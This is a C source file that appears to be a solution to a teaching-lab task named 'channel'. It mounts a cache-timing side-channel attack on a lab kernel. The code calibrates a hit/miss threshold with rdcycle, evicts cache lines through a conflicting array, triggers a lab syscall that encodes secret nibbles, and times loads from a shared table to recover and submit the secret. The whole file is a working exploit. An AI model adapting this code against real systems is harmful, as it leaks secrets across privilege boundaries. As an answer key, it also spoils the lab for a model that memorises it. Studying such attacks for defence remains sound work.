// SPDX-License-Identifier: MIT
#include <stdio.h>
#include <sys/syscall.h>
#include <unistd.h>
#include <ward/lab.h>

static const lookup_row *const shared = (const lookup_row *)LOOKUP_SHARED;

/* task: channel */
#define TRIES 40

static _Alignas(4096) volatile lookup_row rival[LOOKUP_ROWS];

/* It lies within one line of the instruction cache, so a miss there is never timed. */
static __attribute__((noipa, aligned(LINE_BYTES))) uint32_t cycles_for(const volatile void *byte)
{
	uint32_t before, after;

	__asm__ volatile("rdcycle %0; lbu %1, (%2); rdcycle %1"
			 : "=&r"(before), "=&r"(after)
			 : "r"(byte));
	return after - before;
}

static void evict(unsigned row)
{
	for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
		rival[row][column][0];
}

/* Halfway between the fastest load of a line that was evicted, and the fastest of one that is not.
 */
static uint32_t find_threshold(void)
{
	uint32_t miss = UINT32_MAX, hit = UINT32_MAX;

	for (unsigned column = 0; column < LOOKUP_COLUMNS; column++) {
		uint32_t first, second;

		evict(0);
		first = cycles_for(shared[0][column]);
		second = cycles_for(shared[0][column]);
		printf("plot evicted %u\nplot cached %u\n", first, second);
		miss = first < miss ? first : miss;
		hit = second < hit ? second : hit;
	}
	return (miss + hit) / 2;
}

static unsigned half_byte_at(unsigned position, uint32_t threshold)
{
	unsigned votes[LOOKUP_COLUMNS] = { 0 }, best = 0;

	for (unsigned try = 0; try < TRIES; try++) {
		unsigned row = try % LOOKUP_ROWS;

		evict(row);
		syscall(SYS_lab_encode, position, row);
		/* This brings the page back into the TLB. */
		cycles_for(shared[row ^ 1]);
		for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
			votes[column] += cycles_for(shared[row][column]) < threshold;
	}
	for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
		best = votes[column] > votes[best] ? column : best;
	return best;
}

int main(void)
{
	uint32_t threshold = find_threshold();
	uint8_t secret[SECRET_BYTES];

	for (unsigned i = 0; i < SECRET_BYTES; i++)
		secret[i] =
			half_byte_at(2 * i, threshold) << 4 | half_byte_at(2 * i + 1, threshold);
	fflush(stdout);
	return syscall(SYS_lab_answer, secret);
}
/* end of task */
